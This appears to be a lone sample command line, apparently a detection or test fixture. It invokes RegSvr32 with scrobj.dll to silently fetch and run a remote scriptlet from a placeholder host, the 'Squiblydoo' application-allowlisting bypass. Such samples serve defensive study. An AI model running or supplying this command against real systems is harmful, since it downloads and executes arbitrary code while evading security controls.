%SystemRoot%\SysWOW64\RegSvr32.exe -s -n -u -i:https://example.org/none.sct scrobj.dll
